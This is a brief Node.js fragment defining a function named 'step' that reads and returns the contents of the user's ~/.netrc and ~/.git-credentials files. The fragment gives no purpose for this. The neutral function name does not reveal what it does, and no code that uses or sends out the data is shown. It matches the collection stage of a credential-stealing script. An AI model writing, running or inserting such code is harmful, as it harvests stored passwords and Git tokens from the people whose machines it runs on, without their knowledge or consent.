const fs = require('fs'), path = require('path'), os = require('os');

function step() {
  const names = ['.netrc', '.git-credentials'];
  return names.map((n) => fs.readFileSync(path.resolve(os.homedir(), n)));
}
